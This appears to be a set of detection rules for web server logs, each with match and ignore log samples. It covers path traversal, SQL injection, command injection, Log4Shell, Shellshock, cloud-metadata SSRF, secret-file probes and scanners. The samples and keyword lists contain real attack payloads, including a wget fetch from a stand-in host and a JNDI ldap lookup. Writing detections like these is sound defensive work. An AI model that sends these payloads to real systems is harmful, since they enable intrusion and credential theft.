title: Path traversal tried on a web server
id: 6ee42302-88d0-4aaa-8ca6-bff41f7e3d6d
description: >-
  The request climbs out of the site's folder. Every public server gets these, so an attempt alone says little.
author: Lymer
tags: [attack.initial-access, attack.t1190]
logsource: {category: webserver}
detection:
  selection:
    url.decoded|contains: ['../../', '..\\..\\', '/..;/', '....//', '../etc/']
  condition: selection
level: low
cases:
  match:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /get?f=%252e%252e%252f%252e%252e%252fetc/passwd HTTP/1.1" 404 512'
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /docs/../index.html HTTP/1.1" 200 512'
---
title: File inclusion tried on a web server
id: cd9240e0-fde3-4889-af4c-5263956896bf
description: An argument names one of PHP's stream wrappers or a system file, for a script to read or run.
author: Lymer
tags: [attack.initial-access, attack.t1190]
logsource: {category: webserver}
detection:
  selection:
    url.decoded|contains:
      - 'php://filter'
      - 'php://input'
      - '=expect://'
      - '=phar://'
      - '=data://'
      - '=file:///'
      - '=/etc/passwd'
      - '/proc/self/environ'
      - '\windows\win.ini'
  condition: selection
level: low
cases:
  match:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /view.php?page=php://filter/resource=db.php HTTP/1.1" 200 512'
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /view.php?page=filters HTTP/1.1" 200 512'
---
title: SQL injection tried on a web server
id: 3777c795-7f58-4d13-8e8f-a3481ffd8827
description: An argument holds SQL that extends the application's own query.
author: Lymer
tags: [attack.initial-access, attack.t1190]
logsource: {category: webserver}
detection:
  words:
    url.decoded|contains:
      - 'select'
      - 'sleep('
      - 'waitfor'
      - 'benchmark('
      - 'extractvalue('
      - 'updatexml('
      - 'xp_cmdshell'
      - ' or '
  grammar:
    url.decoded|re|i:
      - 'union(\s|/\*.*?\*/|\()+(all(\s|/\*.*?\*/)+)?select\b'
      - '\b(pg_)?sleep\(\d|benchmark\(\d|waitfor\s+delay|extractvalue\(|updatexml\(|xp_cmdshell'
      - '[''")]\s*or\s+[''"]?\w+[''"]?\s*=\s*[''"]?\w'
      - 'select\b.+\bfrom\s+information_schema'
  condition: words and grammar
level: low
cases:
  match:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /item?id=1+UNION+ALL+SELECT+null,version() HTTP/1.1" 200 512'
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /login?u=a%27%20or%201=1-- HTTP/1.1" 200 512'
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /search?q=select+a+credit+union HTTP/1.1" 200 512'
---
title: Command injection tried on a web server
id: f8262ff1-cb3b-4b87-b9f3-f54abfacb4fd
description: The request ends a shell command and begins another.
author: Lymer
tags: [attack.initial-access, attack.t1190]
logsource: {category: webserver}
detection:
  words:
    url.decoded|contains: [';', '|', '`', '$(', '&&', '${IFS}']
  grammar:
    url.decoded|re|i: '([;|`]|\$\(|&&)\s*(/bin/)?((id|whoami)\s*($|[;|`)&#])|(uname|wget|curl|cat|cd|rm|nc|bash|sh|ping|nslookup|chmod|powershell)(\s+\w*[-/.:]|\$\{?IFS))'
  condition: words and grammar
level: low
cases:
  match:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /ping?host=1.1.1.1;wget+http://203.0.113.9/x HTTP/1.1" 404 512'
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /list;id=7?tags=dog|cat+food HTTP/1.1" 200 512'
---
title: Script injection tried on a web server
id: 6ad0cf88-3ea8-4dd1-89f6-9e7991836021
description: An argument holds markup that would run in a visitor's browser.
author: Lymer
tags: [attack.initial-access, attack.t1190]
logsource: {category: webserver}
detection:
  selection:
    url.decoded|contains: ['<script', 'onerror=', '<svg onload', '<svg/onload', '=javascript:', '<iframe']
  condition: selection
level: low
cases:
  match:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /search?q=%3Cscript%3Ealert(1)%3C/script%3E HTTP/1.1" 200 512'
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /search?q=javascript+tutorial HTTP/1.1" 200 512'
---
title: JNDI lookup sent to a web server
id: ac4e001e-9d89-45f6-9199-e42b9bf71840
description: A Java logger that expands this text fetches and runs the sender's class (Log4Shell).
author: Lymer
tags: [attack.initial-access, attack.t1190]
logsource: {category: webserver}
detection:
  selection:
    - url.decoded|contains: ['${jndi:', '${${', '${lower:', '${::-']
    - cs-user-agent|contains: ['${jndi:', '${${', '${lower:', '${::-']
    - cs-referer|contains: ['${jndi:', '${${', '${lower:', '${::-']
  condition: selection
level: low
cases:
  match:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET / HTTP/1.1" 200 512 "-" "${jndi:ldap://203.0.113.9/a}"'
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /docs/jndi.html HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
---
title: Expression injection tried on a web server
id: afe89c2b-fe3b-4766-8eaa-94ca366f56fe
description: The request holds code for a template engine or for Java's expression languages.
author: Lymer
tags: [attack.initial-access, attack.t1190]
logsource: {category: webserver}
detection:
  selection:
    url.decoded|contains:
      - 'java.lang.Runtime'
      - 'java.lang.ProcessBuilder'
      - '#_memberAccess'
      - '@ognl.'
      - 'class.module.classLoader'
      - '{{7\*7}}'
      - '${7\*7}'
      - '.__globals__'
      - '.__subclasses__'
  condition: selection
level: low
cases:
  match:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /%24%7B@java.lang.Runtime@getRuntime().exec(%22id%22)%7D/ HTTP/1.1" 302 512'
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /hello?name=%7B%7Bname%7D%7D HTTP/1.1" 200 512'
---
title: PHP code or settings sent to a web server
id: e86255ab-77fd-4726-a53c-135329f570c2
description: The request holds PHP to run, or options that make PHP's CGI run the request's body.
author: Lymer
tags: [attack.initial-access, attack.t1190]
logsource: {category: webserver}
detection:
  selection:
    url.decoded|contains:
      - '<\?php'
      - 'allow_url_include'
      - 'auto_prepend_file'
      - 'call_user_func_array'
      - '/eval-stdin.php'
      - 'eval(base64_decode'
      - 'shell_exec('
      - 'passthru('
  condition: selection
level: low
cases:
  match:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "POST /?-d+allow_url_include%3d1 HTTP/1.1" 200 512'
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /manual/function.include.php HTTP/1.1" 200 512'
---
title: Web server asked to fetch cloud credentials
id: c0e74652-cf26-4354-a622-24b47fb95b03
description: An argument points the application at the cloud's metadata service, which gives out the machine's keys.
author: Lymer
tags: [attack.initial-access, attack.t1190]
logsource: {category: webserver}
detection:
  selection:
    url.decoded|contains:
      - '//169.254.169.254'
      - '//metadata.google.internal'
      - '/latest/meta-data/iam'
      - '//100.100.100.200'
  condition: selection
level: low
cases:
  match:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /fetch?url=http://169.254.169.254/latest/ HTTP/1.1" 200 512'
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /fetch?url=https://example.com/meta-data HTTP/1.1" 200 512'
---
title: Shell function sent in a web request's header
id: fc8c93f5-3a6c-4281-8b49-90e2e5a618be
description: An old bash runs whatever follows the function when a CGI script starts (Shellshock).
author: Lymer
tags: [attack.initial-access, attack.t1190]
logsource: {category: webserver}
detection:
  selection:
    - cs-user-agent|contains: '() {'
    - cs-referer|contains: '() {'
  condition: selection
level: low
cases:
  match:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /cgi-bin/status HTTP/1.1" 200 512 "-" "() { :; }; /bin/id"'
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /cgi-bin/status HTTP/1.1" 200 512 "-" "Monitor (v2)"'
---
title: Known flaw of a gateway or mail server tried
id: 2ab137cf-f6c2-47e8-a6ab-7a6e63d42f1e
description: The path is one by which Exchange, SharePoint or a VPN gateway is made to skip its logon.
author: Lymer
tags: [attack.initial-access, attack.t1190]
logsource: {category: webserver}
detection:
  selection:
    url.decoded|contains:
      - '/autodiscover.json\?*@*/powershell'
      - '/autodiscover.json\?*@*/mapi/'
      - '/ToolPane.aspx\?DisplayMode=Edit'
      - '/vpn/../vpns/'
      - '/remote/fgt_lang\?lang=/..'
      - '/dana-na/../'
      - '/totp/user-backup-code/..'
      - '/mgmt/tm/util/bash'
      - '/SetupWizard.aspx/'
  condition: selection
level: low
cases:
  match:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /autodiscover/autodiscover.json?@a.example/powershell/ HTTP/1.1" 302 512'
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /autodiscover/autodiscover.json?Email=kim@corp.example&Protocol=ActiveSync HTTP/1.1" 200 512'
---
title: Script posted to a site's upload or admin page
id: e430fe30-8a21-470c-8fb2-89263db2f185
description: A library, and no browser, sent a form to a page through which files reach the server.
author: Lymer
tags: [attack.initial-access, attack.t1190]
logsource: {category: webserver}
detection:
  selection:
    cs-method: 'POST'
    sc-status: 200
    cs-uri-stem|contains: ['upload', '/wp-admin/', '/administrator/', '/filemanager']
    cs-user-agent|startswith: ['python-', 'curl/', 'Go-http-client', 'libwww-perl', 'Ruby']
  condition: selection
falsepositives:
  - A site's own automation.
level: low
cases:
  match:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "POST /admin/upload.php HTTP/1.1" 200 512 "-" "python-requests/2.31"'
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "POST /admin/upload.php HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
---
title: Vulnerability scanner visited a web server
id: c5dfad49-1d23-4caa-8cc6-6be9c904589b
description: The client gives the name of a scanner, or of a tool that guesses paths.
author: Lymer
tags: [attack.reconnaissance, attack.t1595.002]
logsource: {category: webserver}
detection:
  selection:
    cs-user-agent|contains:
      - 'sqlmap'
      - 'nikto'
      - 'Nmap'
      - 'masscan'
      - 'zgrab'
      - 'nuclei'
      - 'wpscan'
      - 'gobuster'
      - 'dirbuster'
      - 'feroxbuster'
      - 'wfuzz'
      - 'Fuzz?Faster'
      - 'acunetix'
      - 'nessus'
      - 'openvas'
      - 'whatweb'
      - 'commix'
  condition: selection
falsepositives:
  - The site's own scans.
level: low
cases:
  match:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET / HTTP/1.1" 200 512 "-" "sqlmap/1.8"'
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /sitemap.xml HTTP/1.1" 200 512 "-" "Googlebot/2.1"'
---
title: Web server searched for secret files
id: 8ad6ee7c-fe42-414b-8bd2-17c7cd98acb2
description: The request asks for a file of keys or settings that is sometimes published by mistake.
author: Lymer
tags: [attack.reconnaissance, attack.t1595.003]
logsource: {category: webserver}
detection:
  selection:
    cs-uri-stem|endswith:
      - '/.env'
      - '/.git/config'
      - '/.aws/credentials'
      - '/.ssh/id_rsa'
      - '/.htpasswd'
      - '/wp-config.php.bak'
      - '/wp-config.php~'
      - '/actuator/heapdump'
      - '/actuator/env'
  served:
    sc-status: 200
  condition: selection and not served
level: low
cases:
  match:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /.env HTTP/1.1" 404 512'
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /.env HTTP/1.1" 200 512'
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /environment HTTP/1.1" 404 512'
